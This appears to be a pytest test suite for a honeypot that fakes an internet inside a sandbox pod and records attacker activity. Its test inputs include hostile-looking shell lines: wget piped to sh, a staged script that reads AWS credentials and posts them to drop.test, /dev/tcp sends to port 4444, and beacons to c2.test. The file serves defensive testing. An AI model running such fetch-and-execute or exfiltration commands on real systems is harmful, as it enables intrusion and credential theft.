"""With `internet`, every name resolves and every connection is answered, and still no packet leaves the pod."""

import hashlib
import json
import platform
import re
import shlex
import shutil
import smtplib
import socket
import ssl
import subprocess
from contextlib import closing, contextmanager

import paramiko
import pytest
import stix2
import yaml
from playwright.sync_api import expect

from support import ROOT, SOURCES, Canary, kubectl, lab, of_type, output, python, run, until
from support.box import CALL_32, polled_image
from support.mcp import Mcp
from support.reading import check_against_schemas, ui

DEMO = yaml.safe_load((ROOT / "deploy/examples/demo.yaml").read_text())["spec"]
FAR = SOURCES[1]


@pytest.fixture(scope="module")
def made(module_honeypots):
    sites = [*DEMO["internet"]["sites"], {"url": "*.test/gone", "status": 410, "contentType": "text/x-gone"}]
    online = {"ssh": {}, "mcp": {}, "internet": {"sites": sites}, "limits": {"commandTimeout": "90s"}}
    specs = {
        "online": online | {"sandbox": {"files": DEMO["sandbox"]["files"]}},
        "lingering": {"ssh": {}, "mcp": {}, "internet": {}, "sandbox": {"linger": "5m", "warm": 1, "max": 1}},
        "scheduled": {"ssh": {}, "internet": {}, "sandbox": {"linger": "10m", "warm": 0}},
        "polled": {"ssh": {}, "internet": {}, "sandbox": {"warm": 1, "image": polled_image("busybox")}},
    }
    made = {name: module_honeypots(spec, wait=False) for name, spec in specs.items()}
    made = {name: hp.wait_ready() for name, hp in made.items()}
    # Its minute passes during the other tests.
    made["scheduled"].ssh("echo '* * * * * sleep 5; curl http://job.test/; crontab -r' | crontab -")
    return made


@pytest.fixture(scope="module")
def hp(made):
    return made["online"]


@pytest.fixture(scope="module")
def box(hp):
    """One visit, of a user who is not root, that the tests of single clients share."""
    with hp.paramiko("shared") as client:
        yield client


def recorded(hp, event_type, **fields):
    """Waits for events of the shared visit."""
    return until(lambda: hp.evidence.sessions('"shared"')[0].events(event_type, **fields), f"{event_type} {fields}")


def test_the_two_stage_visit_is_told_in_order_wherever_it_is_read(hp, marker, page):
    hp.ssh(f"wget -qO- http://files.test/install.sh | sh # {marker}")
    session = hp.evidence.sealed(marker)
    story = [
        "GET http://files.test/install.sh by wget",
        "GET https://cdn.test/stage2.sh by curl",
        "/root/.aws/credentials",
        "POST https://drop.test/up.json by curl",
    ]
    with ui(hp.name, "-n", hp.namespace) as url:
        page.goto(url)
        page.goto(f"{page.url.split('#')[0]}#/sessions/{session.id}")
        expect(page.locator(".timeline li.alarm")).to_contain_text(story)
        page.locator(".timeline summary").last.click()
        expect(page.get_by_text("content-length: 49")).to_be_visible()
    shown = hp.skep("show", session.id).stdout
    assert sorted(story, key=shown.index) == story

    first, _, post = session.events("http.requested")
    assert hp.evidence.file(first["response_sha256"]).decode() == DEMO["internet"]["sites"][0]["body"]
    assert hp.evidence.file(post["sha256"]).decode() == DEMO["sandbox"]["files"][0]["content"]
    assert of_type(session.events("process.started"), pid=post["process"]["pid"])[0]["argv"][0] == "curl"
    assert "https://drop.test/up.json" in session.metadata["indicators"]["urls"]
    assert session.metadata["indicators"]["addresses"] == [] and list(session.changes) == ["/tmp/.s2"]
    for search in ["drop.test/up.json", "user-agent: wget"]:
        assert session.id in hp.skep("sessions", "--search", search).stdout
    stix = stix2.parse(hp.skep("export", session.id, "--format", "stix").stdout).objects
    assert "[url:value = 'https://drop.test/up.json']" in {each.get("pattern") for each in stix}
    cowrie = [json.loads(line) for line in hp.skep("export", session.id, "--format", "cowrie").stdout.splitlines()]
    download = of_type(cowrie, eventid="cowrie.session.file_download", url="http://files.test/install.sh")
    assert download[0]["shasum"] == first["response_sha256"]
    assert not any({"status", "id", "request"} & line.keys() for line in cowrie)
    assert hp.metric("skep_http_requests_total", answered_by="site") >= 2
    assert hp.metric("skep_network_answered_total", kind="dns") >= 3
    hp.skep("verify", session.id)


@pytest.mark.parametrize(
    ("command", "printed", "url"),
    [
        ("wget -q http://files.test/a -O /tmp/a && echo next", "next\n", "http://files.test/a"),
        ("busybox wget -qO- http://files.test:8080/b.sh | sh && echo ran", "ran\n", "http://files.test:8080/b.sh"),
        ("wget -qO- https://files.test:25/c.tar.gz | tar tz && echo ok", "ok\n", "https://files.test:25/c.tar.gz"),
        (f"curl -sS https://{FAR}/d.json", "{}\n", f"https://{FAR}/d.json"),
        ("curl -sS -w '%{http_code} %{content_type}' a.test/gone?x", "410 text/x-gone", "http://a.test/gone?x"),
        ("curl -sS --interface eth0 dev.test/a.json", "{}\n", "http://dev.test/a.json"),
        ("curl -sS --tcp-fastopen fast.test/a.json", "{}\n", "http://fast.test/a.json"),
        ("curl -sS -0 -x proxy.test:3128 http://far.test/e.json", "{}\n", "http://far.test/e.json"),
        ("exec 3<>/dev/tcp/old.test/21; printf 'GET /f.json HTTP/1.0\\r\\n\\r\\n' >&3; tail -1 <&3", "{}\n", "http://old.test:21/f.json"),
        ("python3 -c \"import urllib.request as u; print(u.urlopen('https://py.test/').status)\"", "200\n", "https://py.test/"),
        ("SSL_CERT_FILE=/dev/null python3 -c \"import urllib.request as u; u.urlopen('https://dir.test/')\"", "", "https://dir.test/"),
    ],
)  # fmt: skip
def test_each_client_is_answered_on_any_port(hp, box, command, printed, url):
    assert output(box, f"{{ {command}; }} 2>&1") == printed
    [request] = recorded(hp, "http.requested", url=url)
    assert request["method"] == "GET" and request["process"]["uid"] >= 1000


def test_a_name_that_only_a_handshake_gives_is_recorded(hp, box):
    assert (
        output(box, f"curl -sS --resolve hidden.test:443:{FAR} -H 'Host: front.test' https://hidden.test/a.json")
        == "{}\n"
    )
    recorded(hp, "network.answered", kind="tls", target="hidden.test:443")


def test_a_static_program_resolves_and_trusts_by_itself(box):
    with box.open_sftp() as sftp:
        sftp.put(shutil.which("go-ssh"), "static")
    assert output(box, "chmod +x static; ./static https://go.test/ 2>&1") == "200 OK\n"


def test_a_connection_is_kept_alive_and_each_body_is_captured_whole(hp, box):
    script = """
import http.client, random
server = http.client.HTTPSConnection("up.test", 8443)
for path, body in [("/large", random.Random(1).randbytes(3 << 20)), ("/chunked", iter([b"one ", b"two"]))]:
    server.request("PUT", path, body)
    response = server.getresponse()
    print(response.status, server.sock.getsockname()[1], len(response.read()))
print(server.sock.getpeercert()["issuer"])
"""
    first, second, issuer = python(box, script).splitlines()
    assert first == second and "commonName" in issuer
    assert not any(word in issuer.lower() for word in ["skep", hp.namespace, "honeypot"])
    [large], [chunked] = (
        recorded(hp, "http.requested", url=f"https://up.test:8443/{it}") for it in ["large", "chunked"]
    )
    assert hashlib.sha256(hp.evidence.file(large["sha256"])).hexdigest() == large["sha256"]
    assert (len(hp.evidence.file(large["sha256"])), hp.evidence.file(chunked["sha256"])) == (3 << 20, b"one two")


@contextmanager
def packets_to(address):
    """Counts what pods send there as it reaches the node, ahead of any policy."""
    chain = "type filter hook prerouting priority -300"
    lab("node", "nft", "-f", "-", input=f"table ip count {{ chain c {{ {chain}; ip daddr {address} counter; }}; }}")
    try:
        yield lambda: int(re.findall(r"packets (\d+)", lab("node", "nft", "list", "table", "ip", "count"))[0])
    finally:
        lab("node", "nft", "delete", "table", "ip", "count")


def test_no_packet_leaves_the_pod(hp, marker):
    with hp.paramiko() as client:
        address = output(client, f"getent hosts leak.test # {marker}").split()[0]
        pod, targets = hp.evidence.sessions(marker)[0].metadata["pod"], []
        for host, real in [(FAR, FAR), ("leak.test", address)]:
            with closing(Canary(real)) as canary, packets_to(real) as packets:
                send = f"for to in tcp udp; do echo hello >/dev/$to/{host}/{canary.port}; done"
                assert output(client, f"{{ curl -sS {host}:{canary.port}/x.json; {send}; }} 2>&1") == "{}\n"
                assert packets() == 0 and canary.hits == []
                # `kubectl exec` goes round the filter, and shows that a packet would be counted.
                unfiltered = ["bash", "-c", f"echo >/dev/udp/{real}/{canary.port}"]
                kubectl("-n", hp.sandbox_namespace, "exec", pod, "-c", "box", "--", *unfiltered)
                assert packets() == 1
            targets.append(f"{host}:{canary.port}")
    session = hp.evidence.sealed(marker)
    sent = {(event["kind"], event["target"], event["data"]) for event in session.events("network.sent")}
    assert sent == {(kind, target, "hello\n") for kind in ["tcp", "udp"] for target in targets}
    assert address.startswith(("198.18.", "198.19.")) and not session.events("network.attempted")


def test_what_is_sent_as_the_visit_ends_is_recorded(hp, marker):
    hp.ssh(f"for n in $(seq 40); do echo {marker}-$n >/dev/tcp/{FAR}/4444; done")
    sent = {event["data"] for event in hp.evidence.sealed(marker).events("network.sent")}
    assert sent == {f"{marker}-{n}\n" for n in range(1, 41)}


@pytest.mark.parametrize(
    ("port", "act", "kept", "is_broken"),
    [
        (465, "tls.recv(99), tls.sendall(b'half a line')", {"kind": "smtp", "data": "half a line"}, False),
        (995, "tls.recv(99), tls.sendall(b'whole'), garble()", {"kind": "tls", "data": "whole"}, True),
        (4444, "tls.sendall(b'with the handshake'), garble()", {}, True),
        (993, r"tls.recv(99), os.write(tls.fileno(), b'\x17\3\3\x40\0 half a record')", None, True),
    ],
)
def test_tls_that_is_not_ended_properly_loses_nothing_in_silence(hp, marker, port, act, kept, is_broken):
    script = f"""
import os, socket, ssl
plain = socket.create_connection(("cut.test", {port}))
plain.setsockopt(socket.IPPROTO_TCP, socket.TCP_CORK, 1)
garble = lambda: os.write(tls.fileno(), b"no record of TLS")
with ssl.create_default_context().wrap_socket(plain, server_hostname="cut.test") as tls:
    {act}
"""
    hp.ssh(f"python3 # {marker}", input=script)
    session = hp.evidence.sealed(marker)
    assert kept is None or session.events("network.sent", target=f"cut.test:{port}", **kept)
    assert ["broke TLS" in gap["detail"] for gap in session.events("evidence.gap")] == [True] * is_broken


@pytest.mark.parametrize(("others", "kept", "bound"), [("close", 4, "first 4 datagrams"), ("fileno", 0, "64 UDP")])
def test_a_udp_socket_is_heard_however_many_others_were_closed(hp, marker, others, kept, bound):
    script = f"""
import contextlib, socket
def dial(port):
    s = socket.socket(type=socket.SOCK_DGRAM)
    s.connect(("{FAR}", port))
    return s
first, held = dial(123), []
for port in [53] * 100 + [124] * 100:
    held.append(dial(port)), held[-1].{others}()
with contextlib.suppress(ConnectionRefusedError):
    for _ in range(5):
        first.send(b"beacon")
"""
    hp.ssh(f"python3 # {marker}", input=script)
    session = hp.evidence.sealed(marker)
    [gap] = session.events("evidence.gap")
    assert len(session.events("network.sent", data="beacon")) == kept and bound in gap["detail"]


@pytest.mark.parametrize(
    ("act", "lost"),
    [
        ("udp.sendto(bytes(4096), (far, 9)), udp.sendto(query + bytes(64), (far, 53))", None),
        ("udp.sendto(bytes(4097), (far, 9))", "4096 bytes of a datagram"),
        ("udp.connect((far, 9)), udp.send(bytes(4097))", "4096 bytes of a datagram"),
        ("udp.sendto(query + bytes(65), (far, 53)), udp.recv(99)", "DNS query"),
    ],
)
def test_the_record_says_when_a_datagram_held_more_than_is_kept(hp, marker, act, lost):
    query = b"id\1\0\0\1\0\0\0\0\0\0\1a\4test\0\0\1\0\1"
    script = f"import socket; udp, far, query = socket.socket(type=socket.SOCK_DGRAM), '{FAR}', {query}; {act}"
    hp.ssh(f"python3 # {marker}", input=script)
    session = hp.evidence.sealed(marker)
    assert [len(event["data"]) for event in session.events("network.sent")] == [4096] * ("bytes(409" in act)
    assert [lost in gap["detail"] for gap in session.events("evidence.gap")] == [True] * bool(lost)


def test_a_socket_stays_the_one_that_was_made_and_reports_what_was_dialled(box):
    script = f"""
import asyncio, errno, os, select, socket
s, poll = socket.socket(), select.epoll()
s.setblocking(False), s.setsockopt(socket.SOL_SOCKET, socket.SO_KEEPALIVE, 1), poll.register(s, select.EPOLLIN)
twin = s.dup()
print([errno.errorcode[s.connect_ex(("{FAR}", 81))] for _ in range(2)], twin.getpeername())
twin.send(b"GET / HTTP/1.0\\r\\n\\r\\n")
print(len(poll.poll(30)), s.recv(8), s.getsockopt(socket.SOL_SOCKET, socket.SO_KEEPALIVE), s.getsockname()[0][:7])
bound = socket.create_connection(("{FAR}", 82), source_address=("", 0))
print(bound.getpeername(), bound.get_inheritable())
fast = socket.socket()
print(fast.sendto(b"GET / HTTP/1.0\\r\\n\\r\\n", socket.MSG_FASTOPEN, ("{FAR}", 83)), fast.recv(8))
async def ask():
    reader, writer = await asyncio.open_connection("mail.test", 25)
    print((await reader.readline())[:13], writer.get_extra_info("peername") == (socket.gethostbyname("mail.test"), 25))
asyncio.run(ask())
"""
    assert python(box, script).splitlines() == [
        f"['EINPROGRESS', 'EISCONN'] ('{FAR}', 81)",
        "1 b'HTTP/1.0' 1 10.244.",
        f"('{FAR}', 82) False",
        "18 b'HTTP/1.0'",
        "b'220 mail.test' True",
    ]


def test_a_32_bit_program_is_answered_too(box):
    assert platform.machine() == "x86_64", "the 32-bit call is written for amd64"
    script = f"""{CALL_32}
import socket
def socketcall(number, *words, data=b""): return call(struct.pack("6I", *words, *[0] * (6 - len(words))) + data, 102, number, at)
fd = socketcall(1, 2, 1, 0)
print(socketcall(3, fd, at + 24, 16, data=struct.pack("<H", 2) + struct.pack(">H", 83) + socket.inet_aton("{FAR}")))
print(socketcall(7, fd, at + 28, at + 24, data=struct.pack("I", 16)), socket.inet_ntoa(page[96:100]))
"""
    assert python(box, script).split() == ["0", "0", FAR]


def test_the_boxs_own_ports_work_as_before_and_none_is_left_open(box):
    before = output(box, "ss -Hltun")
    script = """
import socket
for _ in range(2):
    with socket.create_server(("", 8099)) as server:
        client = socket.create_connection(("127.0.0.1", 8099))
        peer, _ = server.accept()
        print(client.getpeername(), client.close(), peer.recv(1), peer.close())
print(socket.socket().connect_ex(("127.0.0.1", 8099)), socket.create_connection(("any.test", 1)).close())
"""
    assert python(box, script).splitlines() == ["('127.0.0.1', 8099) None b'' None"] * 2 + ["111 None"]
    assert output(box, "ss -Hltun") == before


def test_a_name_has_the_same_address_whichever_server_is_asked_and_however(hp, box):
    script = f"""
import socket
query, server = b"id\\1\\0\\0\\1\\0\\0\\0\\0\\0\\0\\3any\\4test\\0\\0\\1\\0\\1", ("{FAR}", 53)
plain, bound, connected = (socket.socket(type=socket.SOCK_DGRAM) for _ in range(3))
plain.sendto(query, server)
bound.bind(("", 0)), bound.settimeout(30), bound.sendmsg([query[:5], query[5:]], [], 0, server)
connected.connect(server), connected.send(query)
for reply, *_, sender in [plain.recvfrom(512), bound.recvmsg(512), connected.recvfrom(512)]:
    print(socket.inet_ntoa(reply[-4:]) if sender == server else sender)
with socket.create_connection(server) as stream:
    stream.sendall(len(query).to_bytes(2, "big") + query)
    print(socket.inet_ntoa(stream.recv(512)[-4:]))
plain.sendto(b"a beacon", ("{FAR}", 123))
"""
    address = output(box, "getent hosts any.test").split()[0]
    assert python(box, script).split() == [address] * 4
    assert address in output(box, f"busybox nslookup any.test {FAR}")
    assert "1 received" in output(box, "ping -c1 any.test")
    recorded(hp, "network.sent", kind="udp", target=f"{FAR}:123", data="a beacon")
    assert "any.test" not in kubectl("-n", "kube-system", "logs", "deployment/coredns")


def test_mail_from_the_box_is_recorded_through_starttls_and_on_the_port_for_tls(hp, box):
    script = """
import smtplib, ssl
trust = ssl.create_default_context()
upgraded, wrapped = smtplib.SMTP("mx.test", 587), smtplib.SMTP_SSL("mx.test", 465, context=trust)
upgraded.starttls(context=trust)
for server in (upgraded, wrapped):
    server.login("me", "s3cret"), server.sendmail("a@here.test", ["b@there.test"], "Subject: x\\n\\n.dot\\n"), server.quit()
"""
    assert python(box, script) == ""
    for target in ["mx.test:587", "mx.test:465"]:
        recorded(hp, "mail.login", target=target, username="me", password="s3cret")
        [mail] = recorded(hp, "mail.sent", target=target, to=["b@there.test"])
        assert hp.evidence.file(mail["sha256"]) == b"Subject: x\r\n\r\n.dot\r\n"
    assert "shared" in hp.skep("sessions", "--search", "b@there.test").stdout and hp.metric("skep_mails_total") >= 2


def test_mcp_has_the_same_internet(hp):
    client = Mcp(hp).initialize()
    assert "{}" in client.call("curl -sS https://agent.test/a.json")
    client.close()


@contextmanager
def forwarding(hp, user, target):
    """The local port of a real `ssh -L`."""
    with socket.create_server(("127.0.0.1", 0)) as free:
        port = free.getsockname()[1]
    argv = hp.ssh_argv("-L", f"{port}:{target}", user=user)
    with subprocess.Popen([*argv, "echo up; cat"], stdin=subprocess.PIPE, stdout=subprocess.PIPE) as ssh:
        assert ssh.stdout.readline() == b"up\n"
        yield port


def test_forwarding_meets_the_same_services_without_a_pod(hp, marker):
    dialogue = (
        "EHLO me\r\nAUTH PLAIN AHUAcA==\r\nMAIL FROM:<a@b.test>\r\nRCPT TO:<c@d.test>\r\nDATA\r\nhi\r\n.\r\nQUIT\r\n"
    )
    replies = hp.ssh(None, "-W", "mail.test:25", user=marker, input=dialogue).stdout
    assert replies.startswith("220 mail.test") and "queued as" in replies
    session = hp.evidence.sealed(marker)
    [login], [mail] = session.events("mail.login"), session.events("mail.sent")
    assert (login["username"], login["password"], mail["from"], mail["to"]) == ("u", "p", "a@b.test", ["c@d.test"])
    assert hp.evidence.file(mail["sha256"]) == b"hi\r\n" and not session.metadata.get("pod")

    with hp.paramiko(f"{marker}-more") as client, closing(Canary(FAR)) as canary:

        def forward(*target):
            return client.get_transport().open_channel("direct-tcpip", target, ("127.0.0.1", 1), timeout=60)

        assert forward("mail.test", 587).recv(13) == b"220 mail.test", "a client that waits is greeted"
        web = forward(FAR, canary.port)
        empty = paramiko.Message()
        empty.add_byte(paramiko.common.cMSG_CHANNEL_DATA).add_int(web.remote_chanid).add_string(b"")
        client.get_transport()._send_user_message(empty)
        web.sendall(b"GET /x.json HTTP/1.0\r\n\r\n")
        assert web.makefile("rb").read().endswith(b"{}\n") and canary.hits == []
        forward("c2.test", 6667).sendall(b"NICK \xff\r\n")
    session = hp.evidence.sealed(f"{marker}-more")
    assert session.events("http.requested", url=f"http://{canary.address}/x.json") and not session.metadata.get("pod")
    assert session.events("network.sent", target="c2.test:6667", data_base64="TklDSyD/DQo=")


def test_a_real_tunnel_carries_tls_and_mail(hp, marker):
    careless = ssl.create_default_context()
    careless.check_hostname, careless.verify_mode = False, ssl.CERT_NONE
    with forwarding(hp, marker, "web.test:443") as port:
        assert run("curl", "-sSk", f"https://127.0.0.1:{port}/a.json").stdout == "{}\n"
    assert hp.evidence.sealed(marker).events("http.requested", url="https://web.test/a.json")
    with forwarding(hp, f"{marker}-mail", "mail.test:587") as port, smtplib.SMTP("127.0.0.1", port) as server:
        server.starttls(context=careless)
        assert server.sendmail("a@b.test", ["c@d.test"], "hi") == {}


def test_a_forward_to_loopback_reaches_the_box_and_never_the_listener(hp, marker):
    with hp.paramiko(marker) as client:

        def forward(host, port):
            return client.get_transport().open_channel("direct-tcpip", (host, port), ("127.0.0.1", 1), timeout=60)

        for port in [9090, 9092]:
            with pytest.raises(paramiko.ChannelException):
                forward("127.0.0.1", port)
        output(client, "head -c 3M /dev/urandom >big; busybox httpd -p 8080")
        web = forward("localhost", 8080)
        web.sendall(b"GET /big HTTP/1.0\r\n\r\n")
        answer = web.makefile("rb").read()
        assert hashlib.sha256(answer[-3 << 20 :]).hexdigest() in output(client, "sha256sum big")
    session = hp.evidence.sealed(marker)
    assert session.events("network.sent", kind="loopback", data="GET /big HTTP/1.0\r\n\r\n")
    assert (
        hp.evidence.file(session.events("file.captured", path="tcp://localhost:8080/answered")[0]["sha256"]) == answer
    )


def test_past_a_bound_a_connection_is_refused_and_the_record_says_so(hp, marker):
    script = f"""
import collections, socket # {marker}
def dial(port):
    s = socket.socket()
    return s.connect_ex(("{FAR}", port)), s
with socket.create_connection(("{FAR}", 80)) as s:
    s.sendall(b"GET / HTTP/1.1\\r\\nX: " + b"x" * 70000)
    print(s.recv(12))
held = [dial(80) for _ in range(140)]
print(120 <= [error for error, _ in held].count(0) <= 128, held[-1][0])
del held
print(len({{port for port in range(2000, 5000) if dial(port)[0] == 0}}), dial(80)[0])
"""
    assert hp.ssh(f"python3 # {marker}", input=script).stdout.splitlines() == ["b'HTTP/1.1 431'", "True 111", "1023 0"]
    session = hp.evidence.sealed(marker)
    gaps = " ".join(gap["detail"] for gap in session.events("evidence.gap", reason="limit"))
    assert all(bound in gaps for bound in ["64 KiB", "128 connections", "1024 network targets of one kind were"])
    assert session.events("network.sent")[0]["data"].startswith("GET / HTTP/1.1") and len(session.events()) < 2200
    assert {"http.requested", "network.sent", "network.answered"} <= check_against_schemas(hp.evidence.path)


def test_in_a_crowd_a_box_is_refused_as_it_connects_and_only_while_that_lasts(hp, marker):
    script = f"""
import socket, sys, time
held = []
for line in sys.stdin:
    while len(held) < 128 and (s := socket.socket()).connect_ex(("{FAR}", 80)) == 0:
        held.append(s), s.sendall(b"HEAD / HTTP/1.1\\r\\n\\r\\n")
        assert s.recv(12) == b"HTTP/1.1 200"
    print(len(held), flush=True)
"""

    def opener(client, name):
        stdin, stdout, _ = client.exec_command(f"python3 -c {shlex.quote(script)} # {marker}-{name}")
        return lambda: (stdin.write("\n"), int(stdout.readline()))[1]

    with hp.paramiko(source=FAR) as first, hp.paramiko(source=FAR) as second:
        open_first, open_second = opener(first, "first"), opener(second, "second")
        assert open_first() == 128 and 32 <= open_second() <= 64
        first.close()
        until(lambda: open_second() == 128, "the crowd to be gone")
    session = hp.evidence.sealed(f"{marker}-second")
    assert "too many connections open" in session.events("evidence.gap")[0]["detail"]
    assert session.events("network.attempted", target=f"{FAR}:80") and len(session.events("http.requested")) == 128


def test_a_session_gets_certificates_for_only_so_many_names(hp, marker):
    script = f"""
import socket, ssl
trust = ssl.create_default_context()
def shakes_hands(number):
    try:
        return not trust.wrap_socket(socket.create_connection(("{FAR}", 443)), server_hostname=f"n{{number}}.test").close()
    except OSError:
        return False
print(sum(map(shakes_hands, range(258))), shakes_hands(0))
"""
    assert hp.ssh(f"python3 # {marker}", input=script).stdout == "256 True\n"
    session = hp.evidence.sealed(marker)
    assert any("256 names" in gap["detail"] for gap in session.events("evidence.gap"))
    assert session.events("network.answered", kind="tls", target="n257.test:443")


def test_a_pod_lingers_for_as_long_as_something_was_left_and_gives_way_to_a_visitor(made, marker):
    hp = made["lingering"]
    hp.ssh(f"true # {marker}-none")
    assert not hp.evidence.sealed(f"{marker}-none").events("session.lingering")

    hp.ssh(f"nohup sh -c 'sleep 2; curl http://late.test/' >/dev/null 2>&1 & # {marker}-late")
    session = hp.evidence.sealed(f"{marker}-late")
    order = [event["event_type"] for event in session.events()]
    assert order.index("connection.closed") < order.index("session.lingering") < order.index("http.requested")
    assert session.metadata["end_reason"] == "client_closed"

    agent = Mcp(hp).initialize()
    agent.call(f"setsid -f sh -c 'sleep 2; curl http://late.test/' >/dev/null 2>&1 # {marker}-agent")
    agent.close()
    assert hp.evidence.sealed(f"{marker}-agent").events("http.requested", url="http://late.test/")

    hp.ssh(f"echo '0 0 29 2 * true' | crontab - # {marker}-job")
    until(lambda: hp.evidence.sessions(f"{marker}-job")[0].events("session.lingering"), "the session to linger")
    assert hp.ssh("echo mine", source=FAR).stdout == "mine\n"
    assert hp.evidence.sealed(f"{marker}-job").metadata["end_reason"] == "displaced"


def test_where_calls_cannot_be_held_nothing_resolves_and_the_record_says_why(made, marker):
    hp = made["polled"]
    assert hp.ssh(f"wget -q http://files.test/ # {marker}", check=False).returncode != 0
    assert any("has no internet" in gap["detail"] for gap in hp.evidence.sealed(marker).events("evidence.gap"))


def test_a_job_that_was_scheduled_runs_after_its_visitor_has_left(made):
    session = made["scheduled"].evidence.sealed("job.test")
    order = [event["event_type"] for event in session.events()]
    assert order.index("connection.closed") < order.index("http.requested")
    assert (
        session.events("http.requested", url="http://job.test/") and session.metadata["end_reason"] == "client_closed"
    )
